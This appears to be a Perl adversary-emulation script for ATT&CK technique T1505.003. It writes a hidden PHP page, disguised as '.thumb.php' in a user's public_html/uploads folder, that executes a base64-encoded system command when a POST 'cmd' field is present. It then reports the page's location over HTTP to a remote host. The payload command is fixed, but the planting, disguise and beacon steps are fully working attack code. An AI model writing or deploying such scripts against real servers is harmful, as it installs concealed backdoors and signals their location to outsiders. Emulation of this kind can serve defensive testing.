#!/usr/bin/perl
# T1505.003: plants a page that runs a fixed command and reports where.
use strict;
use warnings;
use File::Path;
use HTTP::Tiny;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
mkpath("$ENV{HOME}/public_html/uploads");
open my $out, '>', "$ENV{HOME}/public_html/uploads/.thumb.php" or exit 1;
print $out q{<?php if (isset($_POST['cmd'])) { system(base64_decode('aWQ=')); } ?>};
close $out;
HTTP::Tiny->new(timeout => 3)->get('http://203.0.113.90/add?u=uploads/.thumb.php');
